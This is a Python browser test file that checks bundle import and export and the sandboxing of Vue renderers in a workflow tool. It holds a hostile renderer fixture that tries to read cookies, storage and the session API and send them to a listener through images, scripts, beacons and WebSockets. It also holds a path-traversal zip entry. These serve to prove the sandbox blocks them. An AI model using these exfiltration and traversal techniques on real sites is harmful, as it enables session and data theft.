"""Bundles in and out of the library, and a workflow's own renderers."""

import socket
from contextlib import ExitStack, suppress

from playwright.sync_api import expect

from handrail.authoring.bundles.bundle import unpack
from tests.authoring.importers.test_bundles import FIRST_FORMAT, reviewed, with_file
from tests.browser.conftest import WEB
from tests.browser.steps import HOSTILE, enter, press
from tests.support.engine import command, engine
from tests.support.needs import need
from tests.support.rig import report, stage

TABLE = """<script setup>
import { ref } from "vue";
const props = defineProps({ output: Object });
const rows = ref(1);
</script>
<template>
  <p v-for="row in rows">Total: {{ props.output.total }}</p>
  <button @click="rows = 100">More</button>
  <button @click="output.no.such">Break</button>
</template>
<style scoped>p { font-weight: 700 }</style>
"""
PLAIN = """<script>export default { computed: { loud() { return this.output.word.toUpperCase() } } }</script>
<template><h1>{{ loud }}</h1></template>
"""
PRYING = """<script setup>
const props = defineProps(["output"]);
const to = props.output.to;
const add = (tag, more) => document.body.appendChild(Object.assign(document.createElement(tag), more));
const reads = {
  cookie: () => document.cookie, storage: () => localStorage.length, page: () => top.document.title,
  fetch: () => fetch(to), api: () => fetch("/api/session", { credentials: "include" }), module: () => import(to),
  webrtc: () => new RTCPeerConnection(), top: () => (top.location = to), parent: () => (parent.location = to),
  popup: () => open(to).name,
};
const got = [];
for (const [name, read] of Object.entries(reads)) try { await read(); got.push(name) } catch {}
for (const send of [
  () => add("img", { src: to }), () => add("script", { src: to }), () => add("iframe", { src: to }),
  () => add("link", { rel: "prefetch", href: to }), () => add("link", { rel: "stylesheet", href: to }),
  () => add("form", { action: to }).submit(), () => navigator.sendBeacon(to),
  () => new WebSocket(to.replace("http", "ws")), () => add("link", { rel: "preconnect", href: to }),
  () => add("iframe", { srcdoc: `<script>parent.postMessage("nested", "*")<\\/script>` }),
]) try { send() } catch {}
addEventListener("message", ({ data }) => data === "nested" && add("p", { textContent: "Got: nested" }));
const leave = () => (location = to);
</script>
<template><p>Got: {{ got.join() || "nothing" }}</p><button @click="leave">Leave</button></template>
"""


def ship(folder, **renderers):
    need((WEB / "dist/renderer.html").is_file(), "the built frame for renderers")
    (folder / "renderers").mkdir(exist_ok=True)
    for name, source in renderers.items():
        (folder / f"renderers/{name}.vue").write_text(source)


def frame_of(page, name):
    frame = page.locator(f"iframe[title$=' {name}.vue']")
    return frame, frame.content_frame.locator("iframe").content_frame


def heard_by(listener):
    """What each connection sent."""
    listener.setblocking(False)
    with suppress(BlockingIOError):
        while True:
            with listener.accept()[0] as connection:
                connection.settimeout(0.2)
                try:
                    yield connection.recv(1000)
                except TimeoutError:
                    yield b""


def test_a_bundle_is_previewed_imported_and_exported(page, axe):
    page.goto(page.url.partition("#")[0] + "#/library")
    page.get_by_role("button", name="Import").click()
    dialog = page.get_by_role("dialog")
    chooser = dialog.get_by_label("A .flow.zip file")
    chooser.set_input_files({"name": "bad.flow.zip", "mimeType": "application/zip", "buffer": with_file("../out")})
    expect(dialog.get_by_role("alert")).to_contain_text("leaves the folder")
    expect(dialog.get_by_role("button", name="Import")).to_be_disabled()

    chooser.set_input_files({"name": "job.flow.zip", "mimeType": "application/zip", "buffer": reviewed()})
    expect(dialog.get_by_role("region", name="Tools that a reviewer may use").locator("p")).to_have_text(
        [
            "read_file, list_files, search_files, run_command in the stage write · in the final review",
            "list_files, search_files in the stage audit",
        ]
    )

    chooser.set_input_files(FIRST_FORMAT)
    expect(dialog.get_by_role("region", name="Access")).to_contain_text("Outside the sandboxNetworkSecret SHOP_TOKEN")
    expect(dialog.get_by_role("region", name="Commands")).to_contain_text("test -s report.md")
    dialog.locator("summary", has_text="scripts/collect.sh").click()
    expect(dialog).to_contain_text("echo 12 > sales.txt")
    axe(page)
    dialog.get_by_label("Name").fill("hello")
    press(dialog, "Import")
    expect(dialog.get_by_role("alert")).to_contain_text("such as hello-2")
    dialog.get_by_label("Name").fill("takings")
    press(dialog, "Import")
    page.wait_for_url("**/#/w/takings")

    page.goto(page.url.partition("#")[0] + "#/library")
    with page.expect_download() as download:
        page.get_by_role("group", name="takings").get_by_role("button", name="Export").click()
    assert download.value.suggested_filename == "takings.flow.zip"
    assert unpack(download.value.path().read_bytes()).files["scripts/collect.sh"].is_executable


def test_renderers_show_output_from_the_pinned_folder_and_give_way_to_plain_data(rig, server, visit, axe):
    folder = rig.workflow(
        stage("count", "inner", output={"total": "string"}, renderer="table"),
        engine("workflow", "inner", "broken", workflow="other"),
        command("broken", """echo '{"left": "as data"}'""", renderer="broken"),
    )
    ship(folder, table=TABLE, broken="<script setup>import x from 'lodash'</script><template>{{ x }}</template>")
    ship(rig.workflow(command("count", """echo '{"word": "rye"}'""", renderer="plain"), name="other"), plain=PLAIN)
    rig.script(report(output={"total": HOSTILE}))
    page = visit(server, viewport={"width": 1200, "height": 1600})
    enter(page, "/workflow job Count.")
    expect(page.get_by_role("log")).to_contain_text('Only "vue" can be imported')
    expect(page.locator(".stage-output").last).to_contain_text("as data")
    expect(frame_of(page, "plain")[1].get_by_role("heading")).to_have_text("RYE")

    ship(folder, table="<template>Edited since</template>")
    page.reload()
    frame, table = frame_of(page, "table")
    expect(table.locator("p")).to_have_text(f"Total: {HOSTILE}")
    expect(table.locator("p")).to_have_css("font-weight", "700")
    assert frame.bounding_box()["height"] < 150
    axe(page)
    page.emulate_media(color_scheme="dark")
    expect(table.locator("body")).to_have_css("background-color", "rgb(23, 25, 28)")
    press(table, "More")
    expect(frame).to_have_css("height", "600px")
    shown = page.locator(".stage-output").first
    press(shown, "Show plain data")
    expect(shown).to_contain_text(HOSTILE)
    press(shown, "Show rendered")
    press(table, "Break")
    expect(shown).to_contain_text("The renderer failed")
    expect(shown).to_contain_text(HOSTILE)


def test_a_renderer_has_no_token_and_no_network(rig, server, browser):
    """Not through `visit`, for which each refusal by the browser would be a fault."""
    with ExitStack() as stack:
        listener = stack.enter_context(socket.create_server(("127.0.0.1", 0)))
        address = f"http://127.0.0.1:{listener.getsockname()[1]}/"
        ship(rig.workflow(command("a", f"""echo '{{"to": "{address}"}}'""", renderer="prying")), prying=PRYING)
        page = stack.enter_context(browser.new_context(locale="en-US")).new_page()
        page.goto(server.link)
        enter(page, "/workflow job Go.")
        prying = frame_of(page, "prying")[1]
        expect(prying.get_by_text("Got:")).to_have_text("Got: nothing")
        policy = page.request.get(f"{server.url}/renderer.html").headers["content-security-policy"]
        assert policy.startswith("sandbox allow-scripts; default-src 'none';")
        press(prying, "Leave")
        expect(page.get_by_role("log")).to_contain_text("It did not answer in time.")
        heard = list(heard_by(listener))
        assert not any(heard)
        # A browser that lacks Connection-Allowlist may connect, and send nothing.
        assert not heard or int(browser.version.partition(".")[0]) < 156
